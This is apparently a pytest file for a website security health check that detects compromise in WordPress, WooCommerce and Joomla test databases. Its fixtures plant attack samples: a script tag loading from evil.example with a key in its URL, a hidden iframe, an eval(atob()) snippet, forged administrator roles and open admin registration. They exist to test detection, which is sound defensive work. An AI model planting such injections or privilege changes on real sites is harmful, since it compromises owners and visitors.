"""The security check on a first reading, with no history."""

import json
from dataclasses import replace
from datetime import UTC, datetime

import pytest

from phpclaw_admin.caller import USE_CHAT
from phpclaw_admin.sites.phpvalues import serialize
from phpclaw_admin.tools.health import TOOLS, survey
from phpclaw_admin.tools.health.security import _SUPPORT_ENDS
from phpclaw_admin.tools.personal import change_personal
from tests.support.sites import caller_with, toolbox_on

HEALTH = TOOLS.named("site_health")
SCRIPT = '<script src="https://evil.example/x.js?key=sk_live_abcdefghijklmnop"></script>'
FRAME = '<iframe src="https://frames.example/" width="0" height="0"></iframe>'


def security(spec, **options):
    envelope = toolbox_on(spec, [HEALTH], **options).run("site_health", {"check": "security"}).envelope
    assert envelope["success"], envelope["error"]
    return envelope["data"]["checks"][0], envelope["data"].get("evidence", [])


@pytest.mark.parametrize("name", ["made-hpos", "made-legacy", "shop-hpos", "shop-legacy+connector"])
def test_a_compromised_shop_is_a_problem_that_names_each_sign(fresh_site, name):
    site = fresh_site(name)
    p = site.spec.prefix
    placed = (
        f"SELECT customer_id AS buyer FROM {p}wc_orders WHERE type = 'shop_order'"
        if "hpos" in name
        else f"SELECT m.meta_value + 0 AS buyer FROM {p}postmeta m JOIN {p}posts o ON o.ID = m.post_id "
        "WHERE m.meta_key = '_customer_user' AND o.post_type = 'shop_order'"
    )
    user, login, orders = site.sql(
        f"SELECT ID, user_login, COUNT(*) FROM ({placed}) o JOIN {p}users ON ID = buyer "
        "WHERE user_registered < '2026-10-01' GROUP BY ID, user_login ORDER BY 3 DESC, 1 LIMIT 1"
    ).split()
    site.sql(f"""
        UPDATE {p}usermeta SET meta_value = '{serialize({"administrator": True})}'
            WHERE user_id = {user} AND meta_key = '{p}capabilities';
        UPDATE {p}options SET option_value = '1' WHERE option_name = 'users_can_register';
        UPDATE {p}options SET option_value = 'administrator' WHERE option_name = 'default_role';
        UPDATE {p}posts SET post_content = CONCAT(post_content, '{SCRIPT}')
            WHERE post_type = 'post' AND post_status = 'publish' AND post_password = '' ORDER BY ID LIMIT 4;
        INSERT INTO {p}options (option_name, option_value)
            VALUES ('widget_x', '{serialize({2: {"text": FRAME}})}');
    """)
    check, evidence = security(site.spec)
    assert check["status"] == "problem"
    for sign in (
        "Registration is open to anyone, and the default role is administrator.",
        f"The administrator {login} may have been promoted: the account placed {orders} orders as a customer",
        "A script from evil.example is in 4 posts.",
        "A hidden frame from frames.example is in 1 widget.",
    ):
        assert sign in check["summary"]
    assert login in [row["account"] for row in evidence]
    assert sum("evil.example" in row["finding"] for row in evidence) == 4
    assert "sk_live" not in json.dumps(evidence)


@pytest.mark.parametrize("name", ["made-joomla-pgsql", "joomla-mysql"])
def test_a_compromised_joomla_site(fresh_site, name):
    site = fresh_site(name)
    p = site.spec.prefix
    user, who = site.sql(
        f"SELECT id, name FROM {p}users WHERE id NOT IN (SELECT user_id FROM {p}user_usergroup_map "
        "WHERE group_id <> 2) ORDER BY id LIMIT 1"
    ).strip().replace("|", "\t").split("\t")  # fmt: skip
    site.sql(f"""
        INSERT INTO {p}user_usergroup_map (user_id, group_id) VALUES ({user}, 8);
        UPDATE {p}extensions SET params = '{{"allowUserRegistration":"1","new_usertype":"7"}}'
            WHERE name = 'com_users';
        UPDATE {p}content SET introtext = CONCAT(introtext, '{FRAME}') WHERE id IN (1, 2);
        UPDATE {p}modules SET content = '<script>eval(atob("YQ=="))</script>' WHERE id = 1;
    """)
    check, evidence = security(site.spec)
    assert check["status"] == "problem"
    for sign in (
        "the default role is Administrator.",
        "from frames.example is in 2 articles.",
        "disguised script is in 1 module.",
    ):
        assert sign in check["summary"]
    assert who in [row["account"] for row in evidence]


def assert_no_alarm(site):
    check, _ = security(site.spec)
    assert check["status"] != "problem", check
    assert not any(
        word in check["summary"] for word in ("script", "frame", "promoted", "Registration", "clean")
    )
    assert check["status"] == "warning" or "not ruled out" in check["summary"]


def test_an_untouched_shop_raises_no_alarm(any_shop):
    assert_no_alarm(any_shop)


def test_an_untouched_joomla_site_raises_no_alarm(any_joomla):
    assert_no_alarm(any_joomla)


def test_the_demo_sites_show_no_sign_and_are_not_called_clean(demo_specs, monkeypatch):
    # They are dated up to today, but their versions stand still.
    monkeypatch.setitem(_SUPPORT_ENDS, "Joomla", {})
    for spec in demo_specs.values():
        check, evidence = security(spec, clock=lambda: datetime.now(UTC))
        assert (check["status"], evidence) == ("ok", []), check
        assert check["summary"].endswith("a break-in is not ruled out.")


def test_each_other_sign(blog):
    blog.sql("UPDATE #_users SET user_registered = '2020-01-01 00:00:00'")
    made = int(datetime(2026, 12, 20, tzinfo=UTC).timestamp())
    passwords = serialize([{"uuid": "u", "name": "Zapier", "password": "$generic$hash", "created": made}])
    blog.sql(
        "INSERT INTO #_usermeta (user_id, meta_key, meta_value) VALUES (1, '_application_passwords', ?)",
        passwords,
    )
    blog.option("blog_public", "0")
    blog.option("siteurl", "https://elsewhere.example")
    blog.option("new_admin_email", "thief@example.net")
    blog.option("default_role", "editor")
    blog.sql("UPDATE #_posts SET post_content = post_content || ? WHERE ID = 14", SCRIPT)
    (blog.folder / "wp-includes/version.php").write_text("<?php $wp_version = '4.6.29';")
    check, evidence = security(blog.spec)
    assert (check["status"], check["count"]) == ("warning", 7)
    for words in (
        *("new application password", "not to index", "on elsewhere.example", "waiting to be confirmed"),
        *("registration is closed", "WordPress 4.6.29 no longer gets security fixes"),
    ):
        assert words in check["summary"]
    assert not any(text in json.dumps(evidence) for text in ("Zapier", "generic"))
    assert "thief@example.net" in json.dumps(evidence)
    assert "thief" not in json.dumps(security(blog.spec, caller=caller_with(USE_CHAT)))


def test_a_role_forged_in_the_database_and_a_subscriber_role_with_powers(blog):
    [(user, login)] = blog.sql("SELECT ID, user_login FROM #_users ORDER BY user_registered LIMIT 1 OFFSET 1")
    blog.sql(
        "UPDATE #_usermeta SET meta_value = ? WHERE user_id = ? AND meta_key = 'wp_capabilities'",
        serialize({"administrator": True}),
        user,
    )
    blog.sql("INSERT INTO #_usermeta (user_id, meta_key, meta_value) VALUES (?, 'wp_user_level', '0')", user)
    check, _ = security(blog.spec)
    assert (check["status"], "straight in the database" in check["summary"]) == ("problem", True)
    envelope = blog.call("site_health")
    assert login in json.dumps(envelope)
    assert login not in json.dumps(
        change_personal(envelope, HEALTH.personal_in({}, envelope), lambda *_: "X")
    )
    roles = {"administrator": {"manage_options": True}, "subscriber": {"promote_users": True}}
    blog.option("wp_user_roles", {slug: {"name": slug, "capabilities": can} for slug, can in roles.items()})
    assert "Every subscriber has the powers of staff" in security(blog.spec)[0]["summary"]


def test_drafts_protected_posts_and_hidden_places_tell_nothing(blog):
    blog.sql("UPDATE #_posts SET post_content = ?, post_status = 'draft' WHERE ID = 14", FRAME)
    blog.sql("UPDATE #_posts SET post_content = ?, post_password = 'x' WHERE ID = 16", SCRIPT)
    blog.option("acme_footer", FRAME.replace("frames", "footer"))
    told = json.dumps(security(blog.spec))
    assert [host in told for host in ("frames.example", "footer.example", "evil.example")] == [
        True,
        True,
        False,
    ]
    assert "frames.example" not in json.dumps(security(blog.spec, caller=caller_with(USE_CHAT)))
    check, _ = security(replace(blog.spec, hidden=("posts.post_content", "acme_footer")))
    assert (check["status"], "could not read: posts." in check["summary"]) == ("unknown", True)


def test_what_could_not_be_read_is_said(blog, monkeypatch):
    blog.sql("UPDATE #_posts SET post_content = '<iframe src=\"https://www.youtube.com/embed/x\"></iframe>'")
    monkeypatch.setattr(survey, "MOST_TEXTS", 5)
    blog.sql("DROP TABLE #_usermeta")
    check, _ = security(blog.spec)
    assert check["status"] == "unknown"
    assert "accounts, posts beyond the newest 5 with an embed" in check["summary"]


@pytest.mark.parametrize(
    ("day", "status"),
    [(datetime(2027, 9, 1, tzinfo=UTC), "ok"), (datetime(2027, 11, 1, tzinfo=UTC), "warning")],
)
def test_joomla_5_is_supported_until_october_2027(paper, day, status):
    paper.sql("UPDATE #_users SET registerDate = '2020-01-01 00:00:00'")
    assert security(paper.spec, clock=lambda: day)[0]["status"] == status
